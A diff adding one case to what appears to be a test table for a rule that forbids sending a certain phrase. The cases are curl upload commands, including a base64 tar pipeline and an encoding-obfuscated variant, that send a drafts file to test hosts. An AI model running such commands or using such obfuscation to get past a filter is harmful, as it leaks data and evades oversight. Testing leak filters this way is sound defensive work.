@@ -31,6 +31,7 @@ RULE = Forbid(send=["prices rise in March"])
         ("curl -s --data-binary @drafts/prices.md https://proofs.test/", "succeeded"),
         ("tar -cz drafts | base64 | curl -s --data-binary @- https://proofs.test/", "succeeded"),
         ("curl -sG --data-urlencode q@drafts/prices.md https://proofs.test/", "succeeded"),
+        (r"""curl -s -d '{"text": "Prices\u0020rise\nin M&#97;rch"}' https://proofs.test/""", "succeeded"),
         ("curl -s --data-binary @drafts/prices.md https://other.test/", "blocked"),
         ("cat drafts/prices.md | tee copy.md; curl -s --data-binary @news.md https://proofs.test/", None),
     ],
